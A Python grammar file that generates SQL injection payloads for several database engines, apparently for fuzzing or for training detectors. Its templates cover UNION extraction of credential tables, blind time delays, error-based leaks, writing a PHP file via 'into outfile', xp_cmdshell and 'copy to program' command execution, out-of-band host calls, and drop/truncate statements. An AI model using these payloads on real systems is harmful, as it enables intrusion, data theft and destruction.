"""SQL injection for MySQL, PostgreSQL, SQL Server, Oracle and SQLite."""

RULES = {
    "sqli": """
        «sql_opening» «sql_attack»«sql_ending»¦«sql_opening» «sql_attack»«sql_ending»
        «sql_opening» «sql_attack»¦«sql_string»«sql_attack»«sql_ending»¦«tautology»¦«tautology»
        «sql_opening?»;«space?»«statement»«sql_ending»¦«word»'«parens?»«sql_comment»
        «lead?»'«concatenation»«subquery»«concatenation»'¦«sql_probe»
        «sql_number» «union» «numbered»«from?»«sql_ending?»¦«tautology»¦«sql_opening» «counting»
        «sql_number» «union» «numbered»«sql_ending?»¦«sql_opening» «logic» «number»=«number»
        «sql_opening»«alias» where «number»=«number» «sql_attack»«sql_ending?»
        «sql_number?» «logic» «number»=«number»«sql_comment?»¦«sql_number?» «counting»«sql_comment»
        «sql_opening» «logic» «condition»«sql_ending?»¦«catalogue»«sql_ending?»
        «sql_opening?» «logic» «letter»«comparison»«letter»«sql_comment?»¦«sql_opening?» «counting»
        «sql_opening»;«space?»«vandalism»«sql_ending?»¦«sql_opening»; «vandalism»«sql_ending?»
        «sql_opening?» «union» «column»«from?»¦«word»«quote»«parens?»«space?»«sql_comment»
        «sql_opening» «union» «names» from «identifier»«sql_comment?»
        «sql_number» union select «names» from «noun»«plural?»«sql_comment?»
    """,
    "names": "«identifier»¦«noun»,«space?»«identifier»¦«identifier»,«space?»«names»",
    "plural": "s",
    "alias": "␣as «letters»¦)␣as «letters»",
    "parens": ")¦)¦))",
    "sql_string": """
        «lead?»'¦«lead?»'¦«lead?»'¦«lead?»"¦«lead?»'«parens»¦«lead?»"«parens»¦«lead?»%'
        «lead?»%«quote»«parens»¦«lead»' in boolean mode)
    """,
    "sql_opening": "«sql_string»¦«sql_string»¦«number»¦-«number»¦«number»«parens»",
    "sql_comment": "--¦--␣¦-- -¦#¦/*¦␣--¦;--¦␣#¦-- «letters»",
    "sql_ending": """
        «sql_comment»¦«sql_comment»¦«sql_comment»¦␣and '«lead»'='«lead»¦;¦␣limit 1«sql_comment»
        ␣and "«lead»"«comparison»"«lead»¦␣and (('«lead»'«comparison»'«lead»
        ␣and («number»=«number»¦␣and («quote»%«quote»=«quote»
    """,
    "concatenation": "||¦+¦-¦*",
    "logic": "or¦or¦or¦and¦and¦and¦||¦&&¦xor¦or not¦and not",
    "comparison": "=¦=¦=¦␣=␣¦>¦<¦<>¦!=¦>=¦␣like␣",
    "tautology": """
        «lead?»' «logic» '«letter»'='«letter»¦«number» «logic» «number»=«number»
        «sql_string»«space?»«logic» "«lead?»"="«lead?»¦«sql_string» «logic» ("«lead»"="«lead»
        «sql_string» «logic» ('«lead»'='«lead»¦«sql_string»«logic» «number»=«number» «logic» ''='
        «sql_string» «logic» '«lead»'«comparison»'«lead»
        «sql_string» «logic» "«lead»"«comparison»"«lead»¦«sql_string»«logic»'«lead?»'='«lead?»
        «thing»'«logic»'«lead»='«lead»¦«sql_string» «logic» ('«lead»')=('«lead»
        «sql_string» «logic» «number»«sql_comment»¦«sql_string» «logic» true«sql_comment»
        «sql_string» «logic» «identifier» like '%
        «sql_opening» «logic» «number»«comparison»«number»
    """,
    "sql_attack": """
        «logic» «condition»¦«logic» «condition»¦«logic» «condition»¦«logic» («condition»)
        «union» «columns»«from?»¦«union» «columns»«from?»¦«union»(«columns»)¦«logic» «delay»
        order by «number»¦group by «identifier» having «number»=«number»¦having «number»=«number»
        «logic» «delay»¦rlike «delay»¦«logic» ('«letter»' «logic» «number»)
        waitfor delay '0:0:«number»'¦procedure analyse(«leak»,1)¦rlike «subquery»
        «union» «columns» into outfile '/«word»/«word».php'
        where «number»=«number»«sql_comment?»¦«logic» «identifier».«identifier» is null
        exec «procedure»¦«logic» «number»=«subquery»¦or '«word»' in ('«word»')
    """,
    "union": """
        union select¦union select¦union select¦union all select¦union distinct select
        /*!union*/ /*!select*/¦/*!«number»union*/ select¦union/*«word»*/select¦union#«word»↵select
    """,
    "columns": "«column»¦«column»,«column»¦«column», «columns»¦«column»,«columns»",
    "column": "null¦null¦«number»¦«number»¦«identifier»¦«identifier»¦«sql_value»¦'«word»'¦*",
    "from": "␣from «relation»¦␣from «relation» where «identifier»«comparison»«sql_literal»",
    "relation": """
        «identifier»¦«identifier»¦users¦information_schema.tables¦information_schema.columns¦dual
        mysql.user¦sqlite_master¦pg_catalog.pg_tables¦pg_shadow¦sysobjects¦all_tables¦sys.databases
        «system_relation»¦«system_relation»
    """,
    "sql_literal": """
        «number»¦'«word»'¦0x«hex»¦char(«number»,«number»)¦chr(«number»)||chr(«number»)
        n'«word»'¦'«word»'+'«word»'¦«number»e0
    """,
    "sql_value": """
        @@version¦version()¦database()¦user()¦current_user¦sqlite_version()¦db_name()¦@@datadir
        current_database()¦group_concat(«identifier»)
        concat(«identifier»,«sql_literal»,«identifier»)¦load_file('/«word»/«word»')¦count(*)
        table_name¦string_agg(«identifier»,',')¦md5(«number»)
        concat_ws(0x«hex»,«sql_value»,«hidden»)¦unhex(hex(«hidden»))¦@@«word»¦cast(«hidden» as char)
        session_user¦current_setting('«identifier»')¦utl_http.request('«link»')
        ifnull(«hidden»,«sql_literal»)¦convert(«hidden» using «word»)¦system_user¦schema_name
    """,
    "subquery": """
        (select «sql_value»«from?»)¦(select «identifier»«from» limit 1)¦(select «delay»)
        (select top 1 «identifier»«from»)¦(select(«identifier»)from(«identifier»))
        (select case when («number»=«number») then «column» else «column» end)
    """,
    "hidden": "«subquery»¦«sql_value»¦«identifier»",
    "condition": """
        («number»=«number»)*«number»¦«number»=«word»(«sql_literal?»)¦isnull(«number»/0)
        «number»«comparison»«number»¦«number»«comparison»«number»¦'«lead»'«comparison»'«lead»'
        «subquery»«comparison»«sql_literal»¦exists«subquery»¦«number» in «subquery»¦«leak»¦«leak»
        ascii(«slicer»(«hidden»,«number»,1))«comparison»«number»
        length(«hidden»)«comparison»«number»¦«slicer»(«hidden»,«number»,1)«comparison»'«letter»'
        «number» between «number» and «number»¦if(«number»=«number»,«delay»,0)
        «identifier» is not null¦«number»=«delay»¦«choice»
    """,
    "choice": """
        iif(«number»=«number»,«column»,«column»)¦elt(«number»=«number»,«column»)
        make_set(«number»=«number»,«column»)
        (case when «condition» then «column» else «column» end)
    """,
    "slicer": "substring¦substr¦mid",
    "delay": """
        sleep(«number»)¦sleep(«number»)¦sleep(«lead»)¦pg_sleep(«number»)
        benchmark(«number»,md5(1))
        dbms_pipe.receive_message('«letter»',«number»)¦randomblob(«number»)
        regexp_substring(repeat(«sql_literal»,«number»),null)¦generate_series(1,«number»)
    """,
    "leak": """
        extractvalue(1,concat(0x7e,«hidden»))¦updatexml(1,concat(0x7e,«hidden»),1)
        1=convert(int,«hidden»)¦1=cast(«hidden» as int)¦exp(~«subquery»)¦gtid_subset(«hidden»,1)
        utl_inaddr.get_host_name(«subquery»)¦json_keys(«subquery»)
    """,
    "statement": """
        «vandalism»¦«vandalism»¦«vandalism»¦select «delay»¦select «columns»«from»¦shutdown
        insert into «identifier»(«identifier»,«identifier») values («sql_literal»,«sql_literal»)
        exec xp_cmdshell '«word»'¦exec master..xp_dirtree '//«host»/«letter»'¦exec(@«letter»)
        declare @«letter» varchar(«number»)¦copy «identifier» to program '«word»'
        waitfor delay '0:0:«number»'¦attach database '«word».php' as «word»
        create user «word» identified by '«word»'¦alter table «identifier» drop column «word»
        begin «word»_«word».sleep(«number»); end¦exec «procedure»¦call «delay»
        if(«number»=«number») select «number» else drop «noun» «word»¦grant all on «word» to «word»
        create or replace function «word»(«word») returns «word»¦set @«letter»=0x«hex»
    """,
    "vandalism": """
        drop table «identifier»¦drop database «identifier»¦delete«from»¦truncate table «identifier»
        update «identifier» set «identifier»=«sql_literal»¦drop table «relation»¦delete«from»
        insert into «identifier» values(«sql_literal»,«sql_literal»)¦select * from «relation»
    """,
    "sql_probe": """
        «subquery»¦«delay»#¦if(now()=sysdate(),«delay»,0)¦«number»-«subquery»¦«leak»
        «number»,«choice»
    """,
    "sql_number": "«number»¦-«number»¦-«number»¦null¦«number».«number»¦«number»-«number».9",
    "numbered": "«number»,«number»¦«number»,«numbered»¦«number»,«numbered»¦«column»,«numbered»",
    "counting": "order by «number»¦group by «number»,«number»¦having «number»=«number»",
    "catalogue": """
        select @@«word»¦select «columns» from «system_relation»¦select «sql_value»¦«delay»
        select «identifier» from «system_relation»¦waitfor delay '0:0:«number»'¦«choice»
        select * from «system_relation»¦select «sql_value»;¦select count(*) from «system_relation»
        exec «procedure» '«word»'¦(«number»=«number»)*«number»
    """,
    "system_relation": """
        information_schema.«noun»s¦sys«noun»s¦sys.«noun»s¦pg_«noun»¦master..sys«noun»s¦v$«noun»
        syscat.«noun»s¦sysibm.sys«noun»¦mysql.«noun»¦all_«noun»s¦dba_«noun»s¦sqlite_master¦rdb$«noun»
    """,
    "procedure": "xp_«word»¦sp_«word»¦master..xp_«word»¦master.dbo.sp_«word»",
}
